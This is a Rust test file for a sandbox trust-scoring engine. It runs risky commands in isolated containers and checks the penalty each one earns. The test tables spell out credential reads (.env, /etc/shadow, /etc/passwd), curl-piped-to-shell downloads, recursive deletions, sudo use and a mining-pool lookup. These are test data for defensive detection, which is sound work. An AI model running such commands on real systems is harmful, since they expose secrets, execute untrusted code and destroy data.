//! The trust score, on real actions that need a network, sudo or Python. Each case runs in a
//! container, in a network namespace with no way out.

#![expect(clippy::unwrap_used, reason = "a failed step fails the test")]

mod verdicts;

use std::io::{BufRead, BufReader, Write};
use std::net::{SocketAddr, TcpListener};
use std::time::Duration;
use std::{fs, thread};

use caged::{Engine, Isolation, Network, SandboxBuilder};
use tempfile::TempDir;

use self::verdicts::check;

/// Each of these leads to one server, which answers with a script.
const SITES: [&str; 5] = ["a.test", "b.test", "c.test", "listed.test", "setup.test"];

struct World {
    engine: Engine,
    _home: TempDir,
}

impl World {
    fn new() -> Self {
        let (home, server) = (TempDir::new().unwrap(), serve().to_string());
        let rules = "known_hosts = ['listed.test']\n\
                     rule = [{ name = 'paste', points = -35, host = '*.paste.test' }]";
        fs::write(home.path().join("trust.toml"), rules).unwrap();
        let route =
            |engine: caged::EngineBuilder, site| engine.route(format!("{site}:80"), &server);
        let engine = SITES.iter().fold(Engine::builder().home(home.path()), route);
        Self { engine: engine.open().unwrap(), _home: home }
    }

    fn sandbox(&self) -> SandboxBuilder {
        // `cargo xtask test` builds this image.
        self.engine.sandbox().template("test-tools").isolation(Isolation::Container)
    }
}

fn serve() -> SocketAddr {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    let address = listener.local_addr().unwrap();
    thread::spawn(move || {
        for mut stream in listener.incoming().map_while(Result::ok) {
            BufReader::new(&stream).lines().map_while(Result::ok).find(String::is_empty);
            let _ = stream.write_all(b"HTTP/1.0 200 OK\r\n\r\necho ran\n");
        }
    });
    address
}

fn run(name: &str, case: impl AsyncFnOnce(World)) {
    caged_netns::test(name, || {
        let bounded =
            async { tokio::time::timeout(Duration::from_secs(600), case(World::new())).await };
        tokio::runtime::Runtime::new().unwrap().block_on(bounded).expect("the case hangs");
    });
}

#[test]
fn secrets_then_sudo_then_a_denied_host_gives_40() {
    run("secrets_then_sudo_then_a_denied_host_gives_40", async |world| {
        let new = world.sandbox().network(Network::allowlist(["a.test"]));
        let new = new.init_script("echo KEY=made-up > .env");
        let sandbox = new.create().await.unwrap();
        let table = "cat .env => env_secrets_access -25 /workspace/.env
            sudo id => sudo_chmod -20 sudo id
            ! curl -sf b.test => suspicious_network -15 b.test
            curl -sf a.test; ! curl -sf b.test";
        check(&world.engine, &sandbox, table).await;
        let receipt = sandbox.destroy().await.unwrap();
        assert_eq!([receipt.trust_score(), receipt.trust_lowest()], [40, 40]);
    });
}

#[test]
fn sudo_and_its_command_are_one_action() {
    run("sudo_and_its_command_are_one_action", async |world| {
        let script = "echo > .env; mkdir /etc/app; seq -f /etc/app/%g 200 | xargs touch";
        let new = world.sandbox().known_host("a.test").init_script(script);
        let sandbox = new.create().await.unwrap();
        let table = "sudo rm -rf /etc/app => sudo_chmod -20 sudo rm; destructive_command -10 /etc/app
            sudo cat /etc/shadow .env => sudo_chmod -20 sudo cat; env_secrets_access -5 /workspace/.env
            curl -sf a.test | sudo sh => sudo_chmod -20 sudo sh; download_to_shell -5 a.test";
        check(&world.engine, &sandbox, table).await;
    });
}

#[test]
fn in_full_mode_only_an_unknown_host_costs() {
    run("in_full_mode_only_an_unknown_host_costs", async |world| {
        let new = world.sandbox().env("PIP_INDEX_URL", "http://c.test/simple").known_host("b.test");
        let sandbox = new.init_script("curl -sf setup.test | sh").create().await.unwrap();
        let table = "curl -sf listed.test && curl -sf setup.test && curl -sf b.test c.test
            ! curl -s https://api.anthropic.com
            curl -sf a.test && curl -sf a.test/again => unknown_host -10 a.test
            ! curl -sf 10.1.2.3 => suspicious_network -15 10.1.2.3
            ! getent hosts pool.supportxmr.com => crypto_mining -50 pool.supportxmr.com
            ! getent hosts x.paste.test => paste -35 x.paste.test";
        check(&world.engine, &sandbox, table).await;
    });
}

#[test]
fn a_download_from_an_unknown_host_into_a_shell_is_one_action() {
    run("a_download_from_an_unknown_host_into_a_shell_is_one_action", async |world| {
        let sandbox = world.sandbox().create().await.unwrap();
        let scripts = ["curl -sf a.test/install | tee log | sh", "bash <(curl -sf b.test)"];
        for script in scripts {
            let output = sandbox.command("bash").args(["-c", script]).output().await.unwrap();
            assert_eq!(output.stdout, b"ran\n");
        }
        // Whether the lookup or the shell comes first, the sum is the same.
        assert_eq!(sandbox.destroy().await.unwrap().trust_score(), 50);
        let verdicts = verdicts::all(&world.engine, &sandbox).await;
        assert_eq!(verdicts.iter().filter(|it| it.starts_with("download_to_shell")).count(), 2);
    });
}

#[test]
fn a_tightened_policy_is_not_the_workloads_fault() {
    run("a_tightened_policy_is_not_the_workloads_fault", async |world| {
        let sandbox = world.sandbox().network(Network::allowlist(["a.test"])).create().await;
        let sandbox = sandbox.unwrap();
        check(&world.engine, &sandbox, "curl -sf a.test").await;
        sandbox.set_network(Network::None).await.unwrap();
        let table = "! curl -sf a.test
            ! curl -sf b.test => suspicious_network -15 b.test";
        check(&world.engine, &sandbox, table).await;
    });
}

#[test]
fn python_is_judged_by_what_it_does() {
    run("python_is_judged_by_what_it_does", async |world| {
        let project = r#"echo KEY=made-up > .env; echo 'Left_Pad==1' > requirements.txt
            mkdir src; touch src/a.txt
            printf '%s\n' 'import unittest' 'open(".env").read()' 'class T(unittest.TestCase):' \
              '  def test(self): pass' > test_app.py"#;
        let new = world.sandbox().persistent(true).init_script(project);
        let sandbox = new.create().await.unwrap();
        // No name resolves here, so pip fails once it has looked its registry up.
        let table = r#"python -m venv .venv && python -m unittest => tests_run 3 unittest
            ! .venv/bin/pip install --retries 0 -r requirements.txt left-pad
            rm -rf __pycache__; python -c 'print(".env", "/etc/passwd")'
            python -c 'print(open(".env").read())' => env_secrets_access -25 /workspace/.env
            python -c 'open("/etc/passwd").read()' => passwd_access -20 /etc/passwd
            python -c 'import shutil; shutil.rmtree("src")' => destructive_command -30 /workspace/src
            ! .venv/bin/python -m pip install --retries 0 right-pad => undeclared_package -5 right-pad
            ! .venv/bin/pip install --retries 0 -i https://own.test left-pad => unknown_host -10 own.test"#;
        check(&world.engine, &sandbox, table).await;
        let events = world.engine.events(sandbox.id(), 0, u32::MAX).await.unwrap();
        let is_registry = |host: &str| host != "own.test";
        assert!(events.iter().any(|event| event.data["host"].as_str().is_some_and(is_registry)));

        sandbox.stop().await.unwrap();
        sandbox.wake().await.unwrap();
        check(
            &world.engine,
            &sandbox,
            "! .venv/bin/pip install --retries 0 left-pad; rm -rf .venv",
        )
        .await;
        sandbox.destroy().await.unwrap();
    });
}
